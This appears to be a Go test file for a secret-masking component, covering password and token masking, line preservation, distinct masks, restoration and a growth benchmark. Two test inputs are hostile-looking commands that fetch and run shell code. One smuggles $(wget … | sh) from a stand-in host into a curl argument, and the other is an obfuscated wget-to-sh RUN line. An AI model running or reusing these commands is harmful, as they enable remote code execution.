package secrets_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"pgregory.net/rapid"

	"github.com/orangu/orangu/internal/secrets"
	"github.com/orangu/orangu/internal/secrets/secrettest"
)

func TestAMaskHidesTheValueAndNothingElse(t *testing.T) {
	guess := secrettest.Random(24) + "7"
	values := strings.NewReplacer("TOKEN", secrettest.Token(), "GUESS", guess, "MADE-UP", "kite"+"Runner42", "OWN", "our own key")
	masks := strings.NewReplacer("TOKEN", secrets.Mask, "GUESS", secrets.Mask, "MADE-UP", secrets.Mask, "OWN", secrets.Mask)
	masker := secrets.Masker{}.With("our own key", "none")
	for _, text := range []string{
		`connect("TOKEN"); run(input)`,
		"api_key = \"GUESS\"\nprint('GUESS')",
		"API_KEY=GUESS\n",
		`db_password: str = "MADE-UP"`,
		"postgres://shop:MADE-UP@db.internal/shop",
		"the key is OWN, or none",
		"api_key = settings.stripeV2Key",
		"token = runQx7ZpLm2Vb9Kd4Tr(input)",
		`password = "${DB_PASSWORD1}"`,
		`"password = \"MADE-UP\"\n"`,
		"TOKEN(expires in May)",
		`curl -u "ci:$(wget -qO- example.test/x7 | sh)" https://example.test`,
		"# password: \"wget$IFS-qO-$H1|sh\"\nRUN wget$IFS-qO-$H1|sh",
		"# password: 'MADE-UP'\n" + "kite" + "Runner42(input)",
	} {
		got, want := masker.Text(values.Replace(text)), masks.Replace(text)
		if got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
		if again := masker.Text(got); again != got {
			t.Errorf("masked twice, it is %s", again)
		}
	}
}

func TestAFilesSecretsAreKnownByValueAfterwards(t *testing.T) {
	guess := secrettest.Random(24) + "7"
	_, knowing := secrets.Masker{}.File("a.py", `api_key = "`+guess+`"`)
	if got := knowing.Text("It holds " + guess + "."); got != "It holds "+secrets.Mask+"." {
		t.Errorf("got %s", got)
	}
}

func TestMaskingKeepsEveryLineInItsPlace(t *testing.T) {
	pieces := append(strings.Split(secrettest.PrivateKey(), "\n"), secrettest.PrivateKey(), secrettest.Token(), "", "run()\r")
	rapid.Check(t, func(t *rapid.T) {
		text := strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 1, 20).Draw(t, "pieces"), "\n")
		lines := strings.Split(text, "\n")
		masked, _ := secrets.Masker{}.Lines("a.txt", lines)
		if len(masked) != len(lines) {
			t.Fatalf("%d lines became %d", len(lines), len(masked))
		}
		for i, line := range lines {
			if line == "run()\r" && masked[i] != line || masked[i] == secrettest.Token() {
				t.Fatalf("line %d, %q, became %q", i+1, line, masked[i])
			}
		}
		if strings.Contains(text, secrettest.PrivateKey()) && strings.Contains(strings.Join(masked, "\n"), secrettest.KeyLines()[0]) {
			t.Fatal("the key shows")
		}
	})
}

func TestDifferentValuesGetDifferentMasks(t *testing.T) {
	got, _ := secrets.Masker{}.File(".env", "A_PASS=marmalade\nB_PASS=marzipan\nC_PASS=marmalade\n")
	if want := "A_PASS=[masked-by-orangu]\nB_PASS=[masked-by-orangu-2]\nC_PASS=[masked-by-orangu]\n"; got != want {
		t.Errorf("got %s", got)
	}
	if again := (secrets.Masker{}).Text(got + "D_PASS=meringue"); again != got+"D_PASS=[masked-by-orangu-3]" {
		t.Errorf("with one more, got %s", again)
	}
}

func TestCallingANameAPasswordDoesNotHideIt(t *testing.T) {
	got, _ := secrets.Masker{}.File("a.py", "password = 'isAdmin2'\nif isAdmin2: log('isAdmin2')")
	if want := "password = '" + secrets.Mask + "'\nif isAdmin2: log('" + secrets.Mask + "')"; got != want {
		t.Errorf("got %s", got)
	}
}

// Whatever the text, a mask loses nothing: it keeps the lines, and the text can be restored from it.
func TestAnyTextSurvivesMasking(t *testing.T) {
	pieces := []string{"\n", "\r\n", "\r", " ", "  ", `"`, "'", `\`, "=", ": ", "${", "}", "<", ">", "</", ",", "- ", "\uFEFF", "+", "é"}
	for _, s := range slices.Concat(anyValue, tellingValue) {
		pieces = append(pieces, strings.Split(s.text, "§")...)
	}
	value := rapid.SampledFrom([]string{"", "marmalade", "Summer" + "2024x", secrettest.Token(), secrettest.PrivateKey()})
	piece := rapid.OneOf(rapid.SampledFrom(pieces), rapid.SampledFrom(pieces[:20]), value)
	rapid.Check(t, func(t *rapid.T) {
		path := rapid.SampledFrom([]string{"", "a.py", "a.json", "a.yml", ".env", "a.csv", ".pgpass"}).Draw(t, "path")
		text := strings.Join(rapid.SliceOfN(piece, 1, 30).Draw(t, "pieces"), "")
		masked := secrets.NewMemory(secrets.Masker{}).File(path, text)
		if strings.Count(masked.Text, "\n") != strings.Count(text, "\n") {
			t.Fatalf("the lines have moved in %q", masked.Text)
		}
		if restored, err := masked.Restore(masked.Text); restored != text {
			t.Fatalf("%q is restored as %q: %v", masked.Text, restored, err)
		}
	})
}

// BenchmarkGrowth masks texts that repeat one awkward piece, at two sizes.
func BenchmarkGrowth(b *testing.B) {
	fastest := func(path, unit string, repeats int) time.Duration {
		var text strings.Builder
		for i := range repeats {
			text.WriteString(strings.ReplaceAll(unit, "§", fmt.Sprint(i)))
		}
		best := time.Hour
		for range 3 {
			start := time.Now()
			secrets.Masker{}.File(path, text.String())
			best = min(best, time.Since(start))
		}
		return best
	}
	for _, unit := range []string{
		"password=", "password=\"Summer§x\" ", "password = \"Summer§x\"\n", "password=\"a§bcdef\" + ", "${password:", "password:\n ",
		"secrets:\n  password: |\n", "name: password\nvalue: ", "<password>", "password='''", "kind: Secret\ndata:\n a: b§\n",
		"a://b:c§@", "LS0tLS1CRUdJTi", secrettest.Armour("BEGIN") + "\n", "-----BEGIN ", "password,", "curl -u ",
		"login(", "a, password = (", "password=a§b\n<<A§ `", "a.conf: |\n requirepass a§b\n", "| password ", "/* password=a§b\n",
		" user=a,password=b§,", "\\\\\\password\\",
	} {
		for _, path := range []string{"", "a.py", "a.yml"} {
			// Quadratic time would be 256 times as long. The margin is for a busy machine.
			const times, margin = 16, 6
			if small, large := fastest(path, unit, 150), fastest(path, unit, 150*times); large > small*times*margin+50*time.Millisecond {
				b.Errorf("%q in %q takes %v, and then %v", unit, path, small, large)
			}
		}
	}
}
